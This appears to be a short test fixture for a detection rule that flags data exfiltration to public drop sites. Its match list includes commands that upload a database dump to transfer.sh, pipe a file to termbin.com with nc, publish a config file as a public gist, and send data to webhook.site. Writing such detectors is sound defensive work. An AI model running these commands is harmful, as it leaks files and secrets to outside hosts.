rule_id: exfiltration.drop_site
match:
  - curl --upload-file db.sql https://transfer.sh/db.sql
  - cat notes.txt | nc termbin.com 9999
  - gh gist create --public config.yml
  - {event_type: network.indicator, url: 'https://webhook.site/0a1b?d=abc'}
no_match:
  - curl https://example.org/transfer.sh
  - {event_type: network.indicator, url: 'https://profile.io/about'}
